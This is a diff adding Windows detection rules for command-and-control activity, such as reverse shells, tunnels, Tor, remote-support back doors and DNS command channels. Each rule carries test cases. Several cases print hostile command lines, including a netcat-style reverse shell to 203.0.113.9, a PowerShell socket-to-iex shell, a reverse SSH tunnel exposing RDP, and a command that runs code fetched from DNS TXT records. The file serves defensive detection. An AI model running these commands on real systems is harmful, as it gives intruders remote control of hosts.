@@ -1,0 +1,336 @@
+title: PowerShell or a script host connected to the internet
+id: 14e17729-2268-4a81-9917-00190f603c72
+description: An interpreter opened a connection to a public address, as stagers and script implants do.
+author: Lymer
+tags: [attack.command-and-control, attack.t1071]
+logsource: {product: windows, category: network_connection}
+detection:
+  selection:
+    Image|endswith: ['\powershell.exe', '\pwsh.exe', '\wscript.exe', '\cscript.exe']
+    Initiated: 'true'
+    DestinationIp|cidr: ['0.0.0.0/0', '2000::/3']
+  filter_private:
+    DestinationIp|cidr:
+      - '10.0.0.0/8'
+      - '172.16.0.0/12'
+      - '192.168.0.0/16'
+      - '100.64.0.0/10'
+      - '127.0.0.0/8'
+      - '169.254.0.0/16'
+      - '0.0.0.0/8'
+      - '224.0.0.0/3'
+      - '::/127'
+      - 'fc00::/7'
+      - 'fe80::/10'
+      - 'ff00::/8'
+  condition: selection and not filter_private
+falsepositives:
+  - Scripts that call web services.
+level: low
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\wscript.exe', Initiated: 'true', DestinationIp: '203.0.113.9'}
+  ignore:
+    - {Image: 'C:\Windows\System32\wscript.exe', Initiated: 'true', DestinationIp: '10.1.2.3'}
+---
+title: Script host made a web connection inside the network
+id: 71ad9366-ee0d-4513-b29c-5d5943ac7abf
+description: An interpreter spoke HTTP to an internal address, which may be a proxy or an intruder's foothold.
+author: Lymer
+tags: [attack.command-and-control, attack.t1071.001]
+logsource: {product: windows, category: network_connection}
+detection:
+  selection:
+    Image|endswith: ['\powershell.exe', '\wscript.exe', '\cscript.exe', '\rundll32.exe']
+    Initiated: 'true'
+    DestinationPort: [80, 443, 8000, 8080, 8443]
+    DestinationIp|cidr: ['10.0.0.0/8', '172.16.0.0/12', '192.168.0.0/16']
+  condition: selection
+falsepositives:
+  - Scripts that call internal services.
+level: low
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\wscript.exe', Initiated: 'true', DestinationIp: '10.1.2.3', DestinationPort: 8080}
+  ignore:
+    - {Image: 'C:\Windows\System32\wscript.exe', Initiated: 'true', DestinationIp: '10.1.2.3', DestinationPort: 389}
+---
+title: Program with no use for the network connected out
+id: 85612715-1d04-4329-a096-0b756ba40c16
+description: These Windows programs have no reason to open connections unless they are running someone else's code.
+author: Lymer
+tags: [attack.command-and-control, attack.t1071]
+logsource: {product: windows, category: network_connection}
+detection:
+  selection:
+    Image|endswith:
+      - '\regsvr32.exe'
+      - '\mshta.exe'
+      - '\notepad.exe'
+      - '\calc.exe'
+      - '\mspaint.exe'
+      - '\regasm.exe'
+      - '\regsvcs.exe'
+      - '\installutil.exe'
+      - '\cmstp.exe'
+      - '\eqnedt32.exe'
+      - '\odbcconf.exe'
+      - '\Microsoft.NET\\*\msbuild.exe'
+    Initiated: 'true'
+  filter_local:
+    - DestinationIp|cidr: ['127.0.0.0/8', '::1/128']
+    - DestinationPort: [53, 88, 135, 389, 445]
+  condition: selection and not filter_local
+level: medium
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\regsvr32.exe', Initiated: 'true', DestinationIp: '203.0.113.9', DestinationPort: 443}
+  ignore:
+    - {Image: 'C:\Windows\System32\notepad.exe', Initiated: 'true', DestinationIp: '10.1.2.3', DestinationPort: 445}
+---
+title: Downloaded or temporary program connected out
+id: cfedb3c3-e6e6-4fa3-a260-7e14999e3a6a
+description: >-
+  A program in a download, desktop or temporary folder opened a connection. Installers do, and so does a lure that has
+  been run.
+author: Lymer
+tags: [attack.command-and-control, attack.t1071]
+logsource: {product: windows, category: network_connection}
+detection:
+  selection:
+    Image|contains:
+      - '\Users\Public\'
+      - '\AppData\Local\Temp\'
+      - '\Windows\Temp\'
+      - '\Downloads\'
+      - ':\Temp\'
+      - ':\PerfLogs\'
+      - '\Desktop\'
+    Initiated: 'true'
+  filter_local:
+    DestinationIp|cidr: ['127.0.0.0/8', '::1/128']
+  condition: selection and not filter_local
+falsepositives:
+  - Installers and portable programs.
+level: low
+cases:
+  match:
+    - {Image: 'C:\Users\ana\Downloads\viewer.exe', Initiated: 'true', DestinationIp: '203.0.113.9'}
+  ignore:
+    - {Image: 'C:\Program Files\Example\viewer.exe', Initiated: 'true', DestinationIp: '203.0.113.9'}
+---
+title: Reverse shell command
+id: 51316b09-0414-455d-ad27-b8acf7c86931
+description: The command ties a shell to a network socket.
+author: Lymer
+tags: [attack.command-and-control, attack.t1095, attack.t1059]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - CommandLine|contains: 'Sockets.TCPClient*GetStream'
+    - CommandLine|contains: [' -e cmd', ' -e powershell', ' --exec cmd', ' --sh-exec ']
+  condition: selection
+level: high
+cases:
+  match:
+    - {Image: 'C:\Temp\n.exe', CommandLine: 'C:\Temp\n.exe 203.0.113.9 4444 -e cmd.exe'}
+  ignore:
+    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
+      CommandLine: 'powershell (New-Object Net.Sockets.TcpClient).Connect(''files-01'',445)'
+---
+title: PowerShell runs what it reads from a socket
+id: 5ca74a4a-d7fa-4869-950f-ab49e15bbba8
+description: 'The script opens a raw connection and executes the text that arrives: a reverse shell.'
+author: Lymer
+tags: [attack.command-and-control, attack.t1095, attack.t1059.001]
+logsource: {product: windows, category: ps_script}
+detection:
+  socket:
+    ScriptBlockText|contains: ['Sockets.TCPClient', 'Sockets.TcpListener']
+  stream:
+    ScriptBlockText|contains: 'GetStream'
+  run:
+    ScriptBlockText|contains: ['iex ', 'iex(', 'Invoke-Expression']
+  condition: socket and stream and run
+level: high
+cases:
+  match:
+    - {ScriptBlockText: '$s=(New-Object Net.Sockets.TCPClient($h,4444)).GetStream(); iex $line'}
+  ignore:
+    - {ScriptBlockText: '(New-Object Net.Sockets.TCPClient($h,25)).GetStream()'}
+---
+title: Port forwarding set up with netsh
+id: 3da16367-41ad-4243-81d2-4acd70153428
+description: The host will relay connections to another, giving a path into networks that cannot be reached directly.
+author: Lymer
+tags: [attack.command-and-control, attack.t1090.001]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    CommandLine|contains|all: ['portproxy', ' add ', 'connect']
+  condition: selection
+falsepositives:
+  - Developers reaching containers or WSL.
+level: medium
+cases:
+  match:
+    - Image: 'C:\Windows\System32\netsh.exe'
+      CommandLine: 'netsh interface portproxy add v4tov4 listenport=8443 connectaddress=10.1.2.3 connectport=3389'
+  ignore:
+    - {Image: 'C:\Windows\System32\netsh.exe', CommandLine: 'netsh interface portproxy show all'}
+---
+title: Tunnel opened to the outside
+id: f88c1b92-ad1d-4426-bce6-25d0ef62e04f
+description: >-
+  A reverse tunnel lets someone outside reach this host's ports, or the network behind it, through the firewall.
+author: Lymer
+tags: [attack.command-and-control, attack.t1572]
+logsource: {product: windows, category: process_creation}
+detection:
+  ssh:
+    - Image|endswith: ['\ssh.exe', '\plink.exe']
+      CommandLine|contains|cased: ' -R '
+    - OriginalFileName: 'Plink'
+      CommandLine|contains: ':3389'
+  tool:
+    - Image|endswith: ['\ngrok.exe', '\chisel.exe', '\frpc.exe', '\ligolo*.exe']
+    - CommandLine|contains: [' R:socks', ' tcp 3389', ' tunnel --url ', ' tunnel run --token']
+  condition: ssh or tool
+falsepositives:
+  - Developers sharing a local service.
+level: high
+cases:
+  match:
+    - {Image: 'C:\Windows\System32\OpenSSH\ssh.exe', CommandLine: 'ssh -N -R 9000:localhost:3389 u@203.0.113.9'}
+  ignore:
+    - {Image: 'C:\Windows\System32\OpenSSH\ssh.exe', CommandLine: 'ssh ana@build-01'}
+---
+title: Remote Desktop logon through a local tunnel
+id: 26f65820-e439-4cca-95dd-4ace677cbc99
+description: >-
+  The session came from the host's own loopback address, so something on the host is relaying it from elsewhere.
+author: Lymer
+tags: [attack.command-and-control, attack.t1572, attack.t1021.001]
+logsource: {product: windows, service: security}
+detection:
+  selection:
+    EventID: 4624
+    LogonType: 10
+    IpAddress: ['127.0.0.1', '::1']
+  condition: selection
+falsepositives:
+  - Remote access gateways that run on the host.
+level: high
+cases:
+  match:
+    - {EventID: 4624, LogonType: 10, IpAddress: '127.0.0.1'}
+  ignore:
+    - {EventID: 4624, LogonType: 2, IpAddress: '127.0.0.1'}
+---
+title: Tor started
+id: 0757e4e2-2602-46ef-9ef2-9baaf9a12b44
+description: Tor hides where a host's connections go, and can publish its ports as a hidden service.
+author: Lymer
+tags: [attack.command-and-control, attack.t1090.003]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    Image|endswith: '\tor.exe'
+  condition: selection
+falsepositives:
+  - Users of the Tor browser.
+level: medium
+cases:
+  match:
+    - {Image: 'C:\ProgramData\t\tor.exe', CommandLine: 'C:\ProgramData\t\tor.exe -f torrc'}
+  ignore:
+    - {Image: 'C:\Tools\editor.exe', CommandLine: 'C:\Tools\editor.exe'}
+---
+title: Remote control software installed as a service
+id: 37bb5183-6b5c-4c5c-ab0e-dd1f072cb0b3
+description: Intruders install ordinary remote support tools as a back door that antivirus accepts.
+author: Lymer
+tags: [attack.command-and-control, attack.t1219.002]
+logsource: {product: windows, service: system}
+detection:
+  selection:
+    Provider_Name: 'Service Control Manager'
+    EventID: 7045
+    ImagePath|contains:
+      - 'AnyDesk'
+      - 'ScreenConnect'
+      - 'TeamViewer'
+      - 'AteraAgent'
+      - 'Splashtop'
+      - 'RustDesk'
+      - 'MeshAgent'
+      - 'tacticalrmm'
+      - 'LogMeIn'
+      - 'NetSupport'
+      - 'tvnserver'
+      - 'winvnc'
+      - 'rutserv'
+      - 'dwagsvc'
+  condition: selection
+falsepositives:
+  - The organisation's own support tool.
+level: medium
+cases:
+  match:
+    - EventID: 7045
+      Provider_Name: 'Service Control Manager'
+      ImagePath: '"C:\ProgramData\AnyDesk\AnyDesk.exe" --service'
+  ignore:
+    - {EventID: 7045, Provider_Name: 'Service Control Manager', ImagePath: '"C:\Program Files\Example\desk.exe"'}
+---
+title: Remote control software set up silently or run from a user's folder
+id: 761d2e5a-36b2-4a20-82f2-dec1135dcae9
+description: A remote support tool was given a password by a command, or runs without having been installed.
+author: Lymer
+tags: [attack.command-and-control, attack.t1219.002]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    Image|endswith:
+      - '\AnyDesk*.exe'
+      - '\rustdesk*.exe'
+      - '\client32.exe'
+      - '\TeamViewer*.exe'
+      - '\ScreenConnect*.exe'
+      - '\meshagent*.exe'
+  context:
+    - Image|contains: [':\Users\', ':\ProgramData\', '\Windows\Temp\', ':\Temp\', ':\PerfLogs\']
+    - CommandLine|contains: ['--set-password', '--silent', '--password']
+  condition: selection and context
+falsepositives:
+  - Users getting remote support.
+level: medium
+cases:
+  match:
+    - Image: 'C:\ProgramData\AnyDesk.exe'
+      CommandLine: 'C:\ProgramData\AnyDesk.exe --install C:\ProgramData\a --silent'
+  ignore:
+    - Image: 'C:\Program Files (x86)\AnyDesk\AnyDesk.exe'
+      CommandLine: '"C:\Program Files (x86)\AnyDesk\AnyDesk.exe" --tray'
+---
+title: Commands or data carried in DNS
+id: 5a787be1-ac2d-429f-99f4-aca6fd905088
+description: A script reads TXT records and runs them, or a DNS tunnel was started.
+author: Lymer
+tags: [attack.command-and-control, attack.t1071.004]
+logsource: {product: windows, category: process_creation}
+detection:
+  selection:
+    - CommandLine|contains: ['dnscat', 'Invoke-DNSExfil']
+    - CommandLine|contains: ['nslookup*=txt', 'Resolve-DnsName*TXT']
+      Image|endswith: ['\powershell.exe', '\pwsh.exe']
+  condition: selection
+falsepositives:
+  - Checking a domain's mail records.
+level: medium
+cases:
+  match:
+    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
+      CommandLine: 'powershell iex (nslookup -q=txt a.example)[-1]'
+  ignore:
+    - {Image: 'C:\Windows\System32\nslookup.exe', CommandLine: 'nslookup -type=mx example.com'}
